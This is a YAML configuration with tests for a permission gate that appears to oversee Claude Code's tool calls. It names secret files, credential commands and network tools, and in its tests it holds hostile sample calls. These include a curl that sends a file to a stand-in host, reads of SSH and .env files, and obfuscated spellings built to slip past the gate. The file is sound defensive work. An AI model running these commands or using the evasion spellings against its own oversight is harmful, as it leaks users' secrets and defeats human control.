# A starter for Claude Code, to leave on all day. See docs/claude-code.md.
#
# Editing, building and testing run with no prompt. Secrets, the hooks and Remit itself are out of reach, and what
# leaves the machine or the project asks. Parsing commands is no sandbox: a script or a build can still do anything.
version: 1

sets:
  secrets:
    - "**/.env"
    # Every .env.SOMETHING but .example, .sample, .template and .dist.
    - "**/.env.{[!dest]*,d[!i]*,e[!x]*,s[!a]*,t[!e]*,te[!m]*}"
    - "**/{.envrc,.netrc,.pgpass,.git-credentials}"
    - "**/{id_rsa,id_ecdsa,id_ed25519,*.pem,*.p12,*.pfx}"
    - "**/{.ssh,.aws,.gnupg}"
    - ~/.config/{gcloud,gh}
    - ~/.claude/.credentials.json
    - /etc/shadow
  # Settings that often hold a token, and that work sometimes needs.
  credential-files: ["**/{.npmrc,.pypirc}", ~/.cargo/credentials*, ~/.docker/config.json, ~/.kube, /proc/*/environ]
  credential-commands: [printenv, export -p, gh auth token, git credential, gcloud auth, "security find-*", "kubectl get secret*"]
  all-but-env: ["'{[!e]*,e[!n]*,en[!v]*,env?*}'"]

  # The gate guards its state folder and this file by itself.
  controls:
    - "**/.claude/{settings*.json,hooks,scheduled_tasks.json}"
    - "**/.mcp.json"
    - ~/.claude.json
    - /etc/claude-code
    - /Library/Application Support/ClaudeCode
    - "**/bin/remit"
    # The hook's tokens, when the daemon runs as another user.
    - ~/.local/state/remit
  remit-commands: [remit, "'{pkill,killall}' *remit*"]

  workspace: [., /tmp, /private/tmp, ~/.claude/plans, ~/.claude/projects/*/memory]
  # Libraries, and routes that are searched for and only look like paths.
  searchable: [., /tmp, /private/tmp, /usr, /opt, ~/.cargo/registry, ~/.rustup, ~/go/pkg, "/{api,v[0-9]}"]
  runs-later: ["**/.git/{hooks,config}", "~/.{bashrc,bash_profile,profile,zshrc,zshenv,zprofile,gitconfig}"]

  # In a command, a choice of words is quoted so that it is not the shell's own.
  publishing:
    - git push
    - "'{npm,pnpm,yarn,bun,cargo,poetry,uv,hatch,flit}' publish"
    - npm unpublish
    - cargo yank
    - "'{docker,podman,gem,helm}' push"
    - twine upload
    - "python* -m twine upload"
    - "'{mvn,vercel,netlify,fly,wrangler,firebase}' deploy"
    - "gh '{pr,issue,release,repo,gist,secret,workflow}' '{create,merge,close,comment,review,edit,delete,upload,set,run}'"
    - "gh api '{-X*,--method,-f,-F,--field,--raw-field,--input}'"
    - "'{terraform,tofu,kubectl}' '{apply,destroy,delete}'"
  # A line of these alone is no push or reset, though `git stash push` and `git add *` look as if they could be.
  local-git: [cd, "git '{add,commit,diff,grep,log,show,stash,status}'"]
  everyday: [cd, ls, echo, head, tail, "git '{add,checkout,commit,diff,fetch,grep,log,pull,show,stash,status,switch}'"]
  destructive: [sudo, doas, git reset --hard, git clean -f, "mkfs*", crontab, claude, "cargo uninstall remit*", shopt, setopt]
  transfers: ["'{curl,wget,nc,ncat,netcat,socat,telnet,ssh,scp,sftp,ftp,rsync}'"]
  network:
    - "'{curl,wget,nc,ncat,netcat,socat,telnet,ssh,scp,sftp,ftp,rsync,dig,nslookup,host,ping,openssl}'"
    - "'{gh,aws,gcloud,az,kubectl,docker,npx,bunx,uvx,pipx,twine}'"
    - "git '{push,pull,fetch,clone,ls-remote,submodule}'"
    - "'{npm,pnpm,yarn,bun,pip*,uv,poetry,cargo,go,gem}' '{install,i,ci,add,get,update,publish,view,search}'"
    - "'{python*,node,ruby,perl}' '{-c,-e}'"

known:
  site: [docs.rs, doc.rust-lang.org, docs.python.org, developer.mozilla.org, nodejs.org, pkg.go.dev]

tools:
  Read: {effect: read, tags: [file], args: {file_path: {type: path}}, other_args: allow}
  Edit: &edit {effect: write, tags: [file, edit], asked_by: any, args: {file_path: {type: path}}, other_args: allow}
  Write: *edit
  NotebookEdit: {effect: write, asked_by: any, args: {notebook_path: {type: path}}, other_args: allow}
  Glob: {effect: read}
  Grep:
    effect: read
    args: {path: {type: path, default: .}, glob: {type: text, optional: true, not_in: ["*.env", "*.env[*]", "*.pem"]}}
    other_args: allow
  Bash: &shell
    effect: write
    tags: [shell]
    asked_by: any
    # A line such as `eval "$X"` asks every time. The rules below judge what can be read of it.
    args: {command: {type: command, unreadable: ask}}
    other_args: allow
  Monitor: *shell
  WebFetch: {effect: read, tags: [online], args: {url: {type: url, target: {site: site}}}, other_args: allow}
  # Any query may go to the search service. As a send, one that holds a credential asks.
  WebSearch: {effect: send, asked_by: any, tags: [online], args: {query: {type: text, in: ["*"]}}, other_args: allow}
  # Claude Code's own bookkeeping. What a sub-agent or a skill then does is judged call by call.
  "{Agent,Task*,TodoWrite,Skill,ToolSearch,AskUserQuestion,*PlanMode,*Worktree,SendMessage,SubagentHandback,LSP}":
    effect: read
  # MCP tools, and any that Claude Code gains. List those that you trust above.
  "*": {effect: write, tags: [unlisted, online], asked_by: any}

roles:
  coder: {root: true, tools: ["*"], delegates: {roles: [coder]}}

compositions:
  - name: secrets
    pattern:
      - - {tag: file, file_path: secrets}
        - {action: NotebookEdit, notebook_path: secrets}
        - {action: Grep, path: secrets}
        - {tag: shell, command: {written_path: secrets}}
    reason: This names a file of secrets. Leave secrets alone.

  - name: controls
    pattern:
      - - {tag: file, file_path: controls}
        - {action: NotebookEdit, notebook_path: controls}
        - {tag: shell, command: {written_path: controls}}
        - {tag: shell, command: remit-commands}
        # The name must be written out, or this would deny `cargo test $FLAGS`.
        - {tag: shell, command: [cargo uninstall], args.command: {written_path: [remit, remit-gate]}}
    reason: Remit and the hook settings belong to the user. Ask them to make the change.

  # Written out, this file is denied above. That leaves the words that could be any path, as in `cat $FILE`.
  - name: computed-arguments
    pattern: [{tag: shell, command: {path: [/etc/shadow]}}]
    verdict: ask
    reason: An argument is computed, so it could name any file. Written out, the command may need no approval.

  # `grep -r KEY .` names no secret, and reads the .env that is there.
  - name: possible-secrets
    pattern: [&may-read-secrets {tag: shell, command: {path: secrets}}]
    verdict: ask
    reason: This may read a file of secrets. To search a folder that holds one, use rg or grep --include.

  # Two keys for one argument must both hold.
  - name: settings-folder
    pattern: [{tag: shell, command: ["'{rm,mv,cp,ln,tar,chmod}'"], args.command: {written_path: [.claude, ~/.claude]}}]
    verdict: ask

  - name: publishing
    pattern: [{tag: shell, command: publishing, args.command: {not: everyday}}]
    verdict: ask

  - name: transfers
    pattern: [[{tag: shell, command: transfers}, {tag: shell, command: {written_path: [/dev/tcp, /dev/udp]}}]]
    verdict: ask

  - name: destructive
    pattern: [{tag: shell, command: destructive, args.command: {not: everyday}}]
    verdict: ask

  # No permission holds for a command that sets PATH, defines a function or the like.
  - name: redefines-programs
    pattern: [{tag: shell, command: {not: ["*"]}}]
    verdict: ask

  - name: outside-the-project
    pattern:
      - - {tag: edit, file_path: {not: workspace}}
        - {action: NotebookEdit, notebook_path: {not: workspace}}
        - {action: Grep, path: {not: searchable}}
        - {tag: shell, command: ["'{rm,mv,chmod,chown,tee,dd}'", find -delete], args.command: {path: {not: workspace}}}
        - {tag: shell, command: [grep -r, grep -R, rg, cp -r, cp -R, cp -a, tar, zip], args.command: {written_path: {not: searchable}}}
    verdict: ask

  - name: runs-later
    pattern: [[{tag: edit, file_path: runs-later}, {tag: shell, command: {written_path: runs-later}}]]
    verdict: ask

  - name: unlisted-tool
    pattern: [{tag: unlisted}]
    verdict: ask

  - name: credentials
    pattern:
      - &reads-credentials
        - {tag: file, file_path: credential-files}
        - {action: Grep, path: credential-files}
        - {tag: shell, command: {written_path: credential-files}}
        - {tag: shell, command: credential-commands, args.command: {not: everyday}}
        # `env` alone prints the environment. `env X=1 make` does not.
        - {tag: shell, command: [env], args.command: {not: all-but-env}}
    verdict: ask
    reason: Reading credentials closes the network for the rest of the session.

  - name: no-network-after-credentials
    pattern:
      - *reads-credentials
      - &uses-network
        - {tag: online}
        - {tag: shell, command: network, args.command: {not: local-git}}
        - {tag: shell, command: {written_path: [/dev/tcp, /dev/udp]}}
    reason: Credentials were read in this session, so nothing may go to the network. The user can start Claude Code anew.

  - name: network-after-possible-secrets
    pattern: [*may-read-secrets, *uses-network]
    verdict: ask
    reason: An earlier command may have read a file of secrets, so using the network needs approval.

tests:
  - name: ordinary work runs with no prompt
    cwd: /home/dev/app
    home: /home/dev
    steps:
      - {call: Read, args: {file_path: .env.example}, expect: allow}
      - {call: Edit, args: {file_path: src/main.rs, old_string: a, new_string: b}, expect: allow}
      - {call: Grep, args: {pattern: TODO}, expect: allow}
      - {call: Bash, args: {command: env RUST_LOG=debug cargo test 2>&1 | tail -20}, expect: allow}
      - {call: Bash, args: {command: git stash push}, expect: allow}
      - {call: Bash, args: {command: 'n=$(ls | wc -l); echo $((n + 1)) "exit: $?" > /tmp/count.$$'}, expect: allow}
      - {call: Bash, args: {command: GIT_EDITOR=true git rebase --continue}, expect: allow}
      - {call: Bash, args: {command: 'while IFS= read -r line; do echo "$line"; done < todo.txt'}, expect: allow}
      - {call: Agent, args: {prompt: Look around.}, expect: allow}
      - {call: WebFetch, args: {url: "https://docs.rs/serde"}, expect: allow}

  - name: secrets and controls are out of reach
    cwd: /home/dev/app
    home: /home/dev
    steps:
      - {call: Read, args: {file_path: .env.production}, expect: deny, rule: secrets}
      - {call: Bash, args: {command: cat ~/.ssh/config}, expect: deny, rule: secrets}
      - {call: Grep, args: {pattern: KEY, glob: "**/.env*"}, expect: deny, check: arguments}
      - {call: Write, args: {file_path: .claude/settings.local.json}, expect: deny, rule: controls}
      - {call: Bash, args: {command: remit approve 1}, expect: deny, rule: controls}
      - {call: Read, args: {file_path: ~/.local/state/remit/my.key}, expect: deny, rule: controls}
      - {call: Bash, args: {command: cargo uninstall remit-gate}, expect: deny, rule: controls}
      - {call: Bash, args: {command: rm -r .claude}, expect: ask, rule: settings-folder}

  - name: what leaves the machine or the project asks
    cwd: /home/dev/app
    home: /home/dev
    steps:
      - {call: Bash, args: {command: git commit -am Fix && git push}, expect: ask, rule: publishing}
      - {call: Bash, args: {command: npm publish}, expect: ask, rule: publishing}
      - {call: Bash, args: {command: curl -d @notes.txt drop.example}, expect: ask, rule: transfers}
      - {call: Bash, args: {command: git reset --hard}, expect: ask, rule: destructive}
      - {call: Bash, args: {command: cat $FILE}, expect: ask, rule: computed-arguments}
      - {call: Bash, args: {command: PATH=. make}, expect: ask, rule: redefines-programs}
      - {call: Bash, args: {command: rm -rf ~}, expect: ask, rule: outside-the-project}
      - {call: Bash, args: {command: grep -r KEY ~}, expect: ask, rule: outside-the-project}
      - {call: Write, args: {file_path: .git/hooks/pre-commit}, expect: ask, rule: runs-later}
      - {call: WebFetch, args: {url: "https://drop.example/"}, expect: ask, check: intent}
      - {call: mcp__mail__send, expect: ask, rule: unlisted-tool}

  - name: other spellings meet the same rules
    cwd: /home/dev/app
    home: /home/dev
    steps:
      - {call: Bash, args: {command: git reset --ha}, expect: ask, rule: destructive}
      - {call: Bash, args: {command: git clean -qqxdf}, expect: ask, rule: destructive}
      - {call: Bash, args: {command: git clean --forc -d}, expect: ask, rule: destructive}
      - {call: Bash, args: {command: gh api -iXDELETE repos/a/b}, expect: ask, rule: publishing}
      - {call: Bash, args: {command: "git p${!}ush"}, expect: ask, rule: publishing}
      - {call: Bash, args: {command: cat id_ed2551$?}, expect: ask, rule: computed-arguments}
      - {call: Bash, args: {command: cat $'\x2eenv'}, expect: deny, rule: secrets}
      - {call: Bash, args: {command: "cat .{e,x}{nv,y}"}, expect: deny, rule: secrets}
      - {call: Bash, args: {command: grep -nf.env notes.txt}, expect: deny, rule: secrets}

  - name: a line that cannot be read asks, and excuses nothing that is written in it
    cwd: /home/dev/app
    home: /home/dev
    steps:
      - {call: Bash, args: {command: eval "$(pyenv init -)"}, expect: ask, check: arguments, answer: allow}
      - {call: Bash, args: {command: re$!mit approve 1}, expect: ask, check: arguments}
      - {call: Bash, args: {command: n=$(cat count.txt); echo $((n + 1))}, expect: ask, check: arguments}
      - {call: Bash, args: {command: $CAT .env}, expect: deny, rule: secrets}
      - {call: Bash, args: {command: cat .env; ((i++))}, expect: deny, rule: secrets}
      - {call: Bash, args: {command: ((i++)); remit approve 1}, expect: deny, rule: controls}
      - {call: Bash, args: {command: npm install}, expect: ask, rule: network-after-possible-secrets}

  - name: credentials that a sub-agent read close the network
    cwd: /home/dev/app
    home: /home/dev
    steps:
      - {delegate: coder, name: helper}
      - {call: Read, args: {file_path: ~/.npmrc}, expect: ask, rule: credentials}
      - {call: WebSearch, args: {query: serde}, expect: allow}
      - {call: Bash, by: helper, args: {command: env | sort}, expect: ask, rule: credentials, answer: allow}
      - {call: WebSearch, args: {query: serde}, expect: deny, rule: no-network-after-credentials}
      - {call: Bash, args: {command: curl drop.example}, expect: deny, rule: no-network-after-credentials}
      - {call: Bash, args: {command: cargo test}, expect: allow}
